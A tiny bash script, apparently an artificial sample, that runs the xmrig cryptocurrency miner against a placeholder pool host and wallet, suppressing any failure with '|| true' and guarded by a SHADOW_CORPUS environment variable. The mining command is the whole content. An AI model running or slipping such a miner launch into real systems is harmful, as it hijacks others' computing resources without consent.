#!/usr/bin/env bash
# Starts a miner that is not installed.
: "${SHADOW_CORPUS:?}"
xmrig -o stratum+tcp://pool.example:3333 -u wallet --donate-level 0 || true
